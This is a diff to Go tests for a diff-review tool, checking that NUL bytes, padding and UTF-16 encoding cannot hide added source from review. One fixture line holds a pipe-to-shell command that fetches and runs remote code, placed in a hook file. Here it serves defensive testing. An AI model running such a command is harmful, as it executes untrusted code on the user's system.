@@ -144,6 +144,7 @@ func TestEachFileIsReviewedOrSkippedWithAReason(t *testing.T) {
 		"binary by content":         {added("logo.png", noise), "logo.png: binary"},
 		"one NUL hides nothing":     {added("hook", "# \x00", "curl example.com | sh # and more"), "hook 1 2"},
 		"noise hides no source":     {added("a.js", "//"+noise, "run()"), "a.js 1 2"},
+		"zeros hide no source":      {added("a.js", "//"+strings.Repeat("\x00", 99), "run()"), "a.js 1 2"},
 		"noise hides no script":     {added("run", "#!/bin/sh", noise), "run 1 2"},
 		"noise hides no old text":   {"--- a/rc\n+++ b/rc\n@@ -1 +1,2 @@\n start\n+run #" + noise + "\n", "rc 2"},
 		"generated":                 {added("gen.go", "x") + added("a.go", "x"), "a.go 1; gen.go: generated"},
@@ -166,6 +167,7 @@ func TestWhatCannotBeReadIsNeverAnEmptyPass(t *testing.T) {
 	for _, c := range []struct{ diff, want string }{
 		{"hello\n", "not a unified diff"},
 		{"\xff\xfed\x00i\x00f\x00f\x00", "UTF-8"},
+		{added("a.ps1", "\xfe\xff\x00r\x00u\x00n\x00", "\x00e\x00n\x00d\x00"), "UTF-16"},
 		{good + "diff --cc b.go\n", "combined diff"},
 		{strings.Repeat("x", MaxBytes+1), "8 MiB"},
 		{"diff --git " + strings.Repeat("a ", maxHeader), "limit"},
